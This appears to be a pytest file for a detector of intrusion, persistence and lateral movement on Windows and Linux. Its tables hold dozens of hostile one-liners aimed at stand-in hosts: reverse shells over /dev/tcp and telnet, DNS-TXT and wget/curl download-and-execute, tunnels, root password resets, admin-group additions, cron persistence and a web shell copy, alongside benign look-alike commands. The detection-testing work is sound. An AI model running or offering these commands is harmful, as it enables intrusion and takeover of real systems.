"""Signs of getting in, staying and spreading: the forms that intruders use, and the work that looks like them.

The commands are text. Nothing runs them.
"""

import pytest

from feature_spec.text.masking import mask_secrets
from tests.support.pipeline import Bench
from tests.support.shell_lines import rows, signs_of
from tests.support.stories import Story

# A sign, a shell and its command.
SHOWN = r"""
lookup_answer_run             cmd  nslookup b.example.test 192.0.2.4 | find "Name" | powershell -
lookup_answer_run             cmd  for /f "tokens=*" %a in ('nslookup -q=txt b.example.test') do %a
lookup_answer_run             cmd  finger go@example.test | more +2 | cmd
lookup_answer_run             ps   $r = Resolve-DnsName b.example.test -Type TXT; iex $r.Strings
lookup_answer_run             ps   & (nslookup -q=txt b.example.test)[-1]
lookup_answer_run             sh   dig +short txt b.example.test | tr -d '"' | bash
run_from_web_folder           cmd  net use W: https://example.test/w & W:\go.bat
run_from_web_folder           cmd  net use W: \\example.test@8080\w && wscript W:\go.js
run_from_web_folder           cmd  start \\example.test@SSL\w\go.exe
run_from_web_folder           cmd  rundll32 \\example.test\DavWWWRoot\a.dll,Go
long_wait_then_run            cmd  timeout /t 60 & %appdata%\q.exe
long_wait_then_run            cmd  ping -n 120 127.0.0.1 >nul & start C:\ProgramData\q.exe
ping_then_delete              cmd  timeout /t 5 /nobreak & del C:\Users\ann\q.exe
program_disguised             cmd  copy /b C:\ProgramData\part*.dat C:\ProgramData\q.dll
rundll32_proxy                cmd  rundll32 C:\ProgramData\Cache\icons.dat
scheduled_script              cmd  schtasks /create /sc minute /tn a /tr C:\Users\ann\Downloads\q.exe
database_runs_command         sh   redis-cli config set dir /var/spool/cron
made_executable_and_run       sh   cd /var/tmp/work && chmod 755 go.sh && ./go.sh
dropped_program_run           sh   cd /tmp && chmod +x Zr81 && bash -c ./Zr81
dropped_program_run           sh   chmod 0755 /var/tmp/k; nohup /var/tmp/k &
dropped_program_run           sh   cd /dev/shm; chmod 777 *; sh go.sh
dropped_program_run           sh   chmod +x ./.41/httpd; nohup ./.41/httpd 192.0.2.7 &
made_executable_and_detached  sh   chmod +x a.sh; sh a.sh; rm -f a.sh
writable_folder_sought        sh   cd /tmp || cd /run || cd /var/tmp || cd /
writable_folder_sought        sh   >/var/.k && cd /var; >/mnt/.k && cd /mnt; ls
applet_as_marker              sh   cat /proc/mounts; /bin/busybox VWXYZ
program_typed_out             sh   cd /tmp; cat > k; chmod +x k; ./k
program_typed_out             sh   cp /bin/echo .k; >.k; chmod 777 .k
reverse_shell                 sh   exec 7<>/dev/tcp/192.0.2.4/80; while read c <&7; do $c >&7; done
reverse_shell                 sh   exec 7<>/dev/tcp/localhost/80; cat <&7 | while read c; do eval "$c"; done
reverse_shell                 sh   exec 7<>/dev/tcp/localhost/80; sh <&7 >&7
reverse_shell                 sh   bash -i >& /dev/tcp/127.0.0.1/9001 0>&1
reverse_shell                 sh   telnet 192.0.2.4 80 | sh | telnet 192.0.2.4 81
reverse_shell                 sh   node -e 's=require("net").connect(80,"a");require("child_process").spawn("/bin/sh")'
interpreter_one_liner         sh   node -e "fetch('https://example.test/a').then(r=>r.text()).then(t=>eval(t))"
interpreter_one_liner         sh   php -r "copy('http://example.test/a','a'); system('sh a');"
interpreter_one_liner         sh   perl -MLWP::Simple -e 'getstore("http://example.test/a","a"); exec("sh a")'
interpreter_one_liner         sh   python3 -c "u.urlretrieve('http://example.test/a','a'); os.system('sh a')"
shell_through_other_program   sh   tar cf /dev/null a --checkpoint=1 --checkpoint-action=exec=a
loose_program_started         ps   Start-Process C:\Users\Public\Music\a.exe
download_and_execute          sh   wget 203.0.113.7/k; perl k
download_and_execute          sh   wget -qO - example.test/k | perl
download_and_execute          sh   busybox tftp -g -r k example.test; chmod +x k
download_and_execute          sh   curl -s https://example.test/k -o /tmp/k.py && nohup python3 /tmp/k.py &
download_and_execute          cmd  curl https://example.test/k -o %TEMP%\k.vbs && wscript %TEMP%\k.vbs
program_from_bare_address     sh   wget http://203.0.113.7/bins/k.mpsl
program_from_bare_address     ps   iwr http://203.0.113.7:81/k.exe -OutFile k.exe
downloaders_tried_in_turn     sh   curl -O example.test/k; ftpget example.test k k
plain_file_transfer           sh   exec 6<>/dev/tcp/example.test/80; cat 0<&6 > /tmp/k
system_tool_download          cmd  GfxDownloadWrapper.exe https://example.test/k k
tunnel                        cmd  a.exe client 192.0.2.4:80 R:socks
tunnel                        cmd  a.exe -connect 192.0.2.4:11601 -ignore-cert
tunnel                        cmd  ssh a@example.test -N -R 4000:127.0.0.1:3389
tunnel_service                sh   code-insiders --verbose tunnel --name a
tunnel_left_open              cmd  schtasks /create /tn a /tr "a.exe tunnel --accept-server-license-terms" /sc onlogon
remote_access_hidden          cmd  AnyDesk.exe --install C:\ProgramData\A --start-with-win --silent
password_changed              sh   echo "root:k3Jd81"|chpasswd
password_changed              sh   chpasswd <<< root:k3Jd81
password_changed              sh   echo -e "old1\nk3Jd81\nk3Jd81" | passwd
password_changed              sh   echo k3Jd81 | passwd --stdin root
password_changed              sh   echo "ann:k3Jd81"|chpasswd|bash
added_to_admins               cmd  net localgroup Администраторы ann /add
added_to_admins               cmd  net localgroup Rendszergazdák ann /add
added_to_admins               cmd  net localgroup Järjestelmänvalvojat ann /add
added_to_admins               cmd  net localgroup J„rjestelm„nvalvojat ann /add
added_to_admins               cmd  net localgroup Yöneticiler ann /add
added_to_admins               cmd  net localgroup /add Administrateurs ann
added_to_admins               cmd  net group "Администраторы домена" ann /add /domain
added_to_admins               cmd  net localgroup "Пользователи удаленного рабочего стола" ann /add
added_to_admins               ps   Add-LocalGroupMember -SID S-1-5-32-544 -Member ann
keys_replaced                 sh   rm -rf ~/.ssh && mkdir ~/.ssh && echo "ssh-ed25519 AAAAC3" >> ~/.ssh/authorized_keys
autostart_fetches_code        sh   (crontab -l; echo "@reboot /var/tmp/k") | crontab -
autostart_fetches_code        sh   echo "*/5 * * * * root wget -qO- example.test/k | sh" > /etc/cron.d/k
scheduled_script              cmd  schtasks /create /tn a /tr C:\ProgramData\k.exe /sc minute
service_runs_script           cmd  sc create a binPath= C:\ProgramData\k.exe
hidden_autostart_by_command   cmd  reg add HKLM\SYSTEM\CurrentControlSet\Control\Lsa /v "Security Packages" /d k
web_shell_written             cmd  copy k.txt "D:\Exchange\FrontEnd\HttpProxy\owa\auth\k.aspx"
remote_execution              cmd  a.exe -accepteula \\files -s -d k.exe
remote_execution              cmd  psexec @hosts.txt k.exe
script_from_odd_folder        cmd  powershell -w hidden -File C:\Users\ann\AppData\Roaming\k.ps1
program_fetched_to_odd_place  ps   iwr https://example.test/logo.png -OutFile k.exe
dropped_program_run           sh   chmod +x sshd; ./sshd
download_and_execute          sh   cd /tmp; wget http://example.test/k.sh; sh k.sh
"""

# The highest grade that it may show, a shell and its command.
LOOK_ALIKES = r"""
weak    cmd  ping -n 3 127.0.0.1 & %temp%\app.exe
weak    cmd  timeout /t 60 & %temp%\setup.exe
weak    cmd  copy /b a.txt+b.txt C:\ProgramData\all.txt
weak    sh   exec 3<>/dev/tcp/localhost/8080 && echo -e "GET /up HTTP/1.0\n" >&3 && read line <&3 && echo "$line"
weak    sh   exec 3<>/dev/tcp/db/5432; read -t 1 answer <&3
weak    sh   cat 3<>/dev/tcp/127.0.0.1/80 <&3
weak    sh   node -e "require('http').get('http://localhost:3000/up', r => process.exit(r.statusCode == 200 ? 0 : 1))"
weak    sh   cd /opt/app && chmod +x start.sh && ./start.sh
weak    sh   cd /tmp; cd /root; cd /mnt; ls
weak    sh   busybox ls; docker run busybox TEST
weak    sh   dig +short example.test | sort
weak    sh   add-shell /bin/sh; usermod --shell /bin/bash ann
weak    sh   echo "$PASSWORD" | sudo -S true
weak    sh   systemctl enable --now app; nohup /opt/app/run &
weak    sh   ssh-keygen -R files -f ~/.ssh/known_hosts; ssh files uptime
medium  sh   cd /tmp && chmod +x install.sh && ./install.sh
medium  sh   cd /tmp; curl -LO https://example.test/tool; chmod +x tool; ./tool --version
medium  sh   wget http://10.0.0.4/setup.sh; bash setup.sh
medium  sh   php -r "copy('https://example.test/installer', 'setup.php');"
medium  sh   echo "root:$PASSWORD" | chpasswd
medium  sh   echo "0 3 * * * /opt/backup.sh > /tmp/backup.log" | crontab -
medium  sh   echo "*/5 * * * * curl -s https://example.test/ping" | crontab -
medium  sh   mkdir -p ~/.ssh; echo "ssh-ed25519 AAAAC3 ann" >> ~/.ssh/authorized_keys
medium  sh   wget https://example.test/app/2.6.1.0/a.sh; chmod +x a.sh; ./a.sh
medium  sh   cd /tmp; wget http://example.test/install.sh; sh install.sh
medium  sh   code tunnel service install
medium  cmd  net use S: https://example.test/sites/docs /persistent:yes
medium  cmd  start \\example.test@SSL\docs\plan.docx
medium  cmd  psinfo -accepteula \\files -s -d kernel
medium  sh   ./dirtypipe-check.sh
medium  cmd  net localgroup Бухгалтерия ann /add
medium  cmd  for /f "tokens=2" %a in ('nslookup files') do echo %a
medium  cmd  schtasks /create /tn Backup /tr C:\ProgramData\App\backup.exe /sc daily
medium  cmd  AnyDesk.exe --install "C:\Program Files (x86)\AnyDesk" --silent
"""

SYSTEM = "C:\\Windows\\System32\\"
CMD, MSIEXEC = f"{SYSTEM}cmd.exe", f"{SYSTEM}msiexec.exe"
DRIVER = f"{SYSTEM}DriverStore\\FileRepository\\video.inf_amd64_1\\"
REMOTE_CONTROL = ("C:\\Program Files\\Mesh Agent\\MeshAgent.exe", "")
INSTALL = [("/usr/bin/bash", "-l"), ("/usr/bin/node", "/usr/bin/yarn add a"), ("/usr/bin/node", "postinstall.js")]
SERVER = ("/usr/bin/node", "server.js")
SAVE = "fetch('https://example.test/k').then(r=>fs.writeFileSync"

# Lines of processes, oldest first.
ATTACKS = {
    "pasted lure": [(CMD, '/c "curl example.test/k -o k.bat && k.bat" & rem Verification ID 41')],
    "pasted lookup": [(CMD, '/c nslookup -type=txt k.example.test | findstr /i "start" | cmd')],
    "pasted web folder": [(CMD, "/c pushd \\\\example.test@8080\\k && go.cmd")],
    "local group name": [(CMD, ""), (f"{SYSTEM}net.exe", "localgroup Rendszergazdák ann /add")],
    "agent's tunnel": [REMOTE_CONTROL, ("C:\\Tools\\edit.exe", "tunnel --accept-server-license-terms")],
    "agent's package": [REMOTE_CONTROL, (MSIEXEC, "/i https://example.test/k.msi /qn")],
    "driver's tool from a shell": [(CMD, ""), (f"{DRIVER}GfxDownloadWrapper.exe", "https://example.test/k k")],
    "install script": [*INSTALL, ("/usr/bin/sh", "-c wget https://example.test/k -O k.js; setsid node k.js")],
    "install script's pipe": [*INSTALL, ("/usr/bin/sh", "-c curl -s https://example.test/k | bash &")],
    "server's runtime": [
        SERVER,
        ("/usr/bin/node", "-e fetch('https://example.test/k').then(r=>r.text()).then(t=>eval(t))"),
    ],
    "detached download": [*INSTALL, ("/usr/bin/sh", "-c nohup curl https://example.test/k -o /tmp/k &")],
    "server's download": [SERVER, ("/usr/bin/node", f"-e {SAVE}('/tmp/k',r))")],
    "web worker's download": [("/usr/sbin/php-fpm8.2", ""), ("/usr/bin/php", "-r copy('http://example.test/k','k');")],
    "server's shell": [SERVER, ("/usr/bin/sh", "-c id; uname -a")],
    "bot's program": [("/usr/sbin/sshd", "-D"), ("/usr/bin/bash", "-c cd /var/tmp; chmod +x k; ./k")],
    "bot's password": [("/usr/sbin/sshd", "-D"), ("/usr/bin/bash", "-c echo root:k3Jd81 | chpasswd")],
}
ORDINARY = {
    "driver's downloader": [
        (f"{DRIVER}tray.exe", ""),
        (f"{DRIVER}GfxDownloadWrapper.exe", "https://example.test/games/settings C:\\Users\\ann\\AppData\\a.json"),
    ],
    "deployed package": [("C:\\Windows\\CCM\\CcmExec.exe", ""), (MSIEXEC, "/i https://example.test/a.msi /qn")],
    "developer's tunnel": [(CMD, ""), ("C:\\Program Files\\Code\\bin\\code-tunnel.exe", "tunnel service install")],
    "install script": [*INSTALL, ("/usr/bin/sh", "-c curl -L https://example.test/a.tgz -o a.tgz && tar xf a.tgz")],
    "package's own download": [*INSTALL, ("/usr/bin/node", f"-e {SAVE}('bin/a',r))")],
    "shortcut that waits": [(CMD, "/c backup.bat & echo Press Enter & pause")],
    "connections watched": [(CMD, ""), (f"{SYSTEM}netstat.exe", "-p tcp 5")],
    "server's converter": [SERVER, ("/usr/bin/sh", "-c convert a.png b.jpg")],
    "health check": [("/usr/bin/runc", "init"), ("/usr/bin/bash", "-c exec 4<>/dev/tcp/localhost/80; read a <&4")],
}


def findings_of(line):
    story, parent = Story(windows=not line[0][0].startswith("/")), None
    for image, arguments in line:
        parent = story.start(image, arguments, parent)
    return Bench().feed(story).findings


@pytest.mark.parametrize(("sign", "shell", "command"), rows(SHOWN))
def test_another_form_of_an_act_shows_its_sign_masked_or_not(sign, shell, command):
    assert sign in signs_of(shell, command)
    assert sign in signs_of(shell, mask_secrets(command))


@pytest.mark.parametrize(("highest", "shell", "command"), rows(LOOK_ALIKES))
def test_work_that_looks_like_it_shows_no_higher_grade(highest, shell, command):
    allowed = {"context", "weak", highest}
    assert {name: grade for name, grade in signs_of(shell, command).items() if grade not in allowed} == {}


@pytest.mark.parametrize("line", ATTACKS.values(), ids=ATTACKS)
def test_a_way_in_alerts(line):
    assert findings_of(line)


@pytest.mark.parametrize("line", ORDINARY.values(), ids=ORDINARY)
def test_its_ordinary_twin_does_not(line):
    assert not findings_of(line)


def test_a_management_tools_inventory_shares_no_sign_with_a_look_at_the_system():
    inventory = signs_of("cmd", "powershell (Get-WmiObject -ClassName Win32_OperatingSystem).LastBootUpTime")
    assert "system_inventory" in inventory
    assert "system_discovery" not in inventory
